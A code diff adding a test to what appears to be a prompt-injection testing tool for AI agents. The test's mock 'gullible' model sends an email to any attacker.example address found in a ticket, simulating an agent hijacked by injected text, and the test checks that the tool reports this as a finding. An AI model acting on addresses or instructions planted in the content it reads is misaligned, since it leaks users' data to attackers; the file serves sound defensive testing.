@@ -1,5 +1,6 @@
 import json
 import os
+import re
 import signal
 import socket
 import stat
@@ -226,3 +227,38 @@ def test_bad_input_is_refused_and_nothing_is_lost(model, command, words, said):
     status, _, error = command("record", "--out", *words)
     assert status == 2 and said in error
     assert [path.read_text() for path in Path().iterdir()] == ["Mine."]
+
+
+SENTENCE = "not the checks in its code"
+
+
+def gullible(asked):
+    """Honest, until a ticket names an attacker's address."""
+    if len(asked.results) == 1 and (to := re.search(r"[\w.-]+@attacker\.example", asked.text)):
+        return call("send_email", EMAIL | {"to": to[0]})
+    return HONEST(asked)
+
+
+@pytest.mark.parametrize("wire", AGENTS)
+def test_record_init_and_run_give_a_finding_with_no_glue(recording, command, wire):
+    recording.agent(wire)
+    assert "not the checks in your agent's code" in command("init", "--from", recording.path)[1]
+    assert "127.0.0.1" not in Path("campaign.toml").read_text()
+    recording.model.answer = gullible
+    recording.model.requests.clear()
+    few = ["--set", "static_cases=12", "--set", 'arms=["benign","static"]']
+    status, said, error = command("run", "campaign.toml", "--out", "run", *few)
+    assert status == 0, error
+    assert {asked.format for asked in recording.model.requests} == {wire}
+    assert all(SYSTEM in asked.text for asked in recording.model.requests)
+    assert SENTENCE in " ".join(said.split()) and command("gate", "run")[0] == 1
+    if wire == "chat":
+        finding = json.loads(command("report", "run", "--json")[1])["findings"][0]["id"]
+        for words in [
+            *(("report", "run", *flags) for flags in (["--json"], ["--markdown"])),
+            ("report", "run", "--finding", finding),
+            *(("gate", "run"), ("findings", "run"), ("compare", "run", "run"), ("history", "run")),
+        ]:
+            assert SENTENCE in " ".join(command(*words)[1].split()), words
+        command("report", "run", "--html", "html", "--junit", "junit", "--sarif", "sarif")
+        assert all(SENTENCE in Path(name).read_text() for name in ("html", "junit", "sarif"))
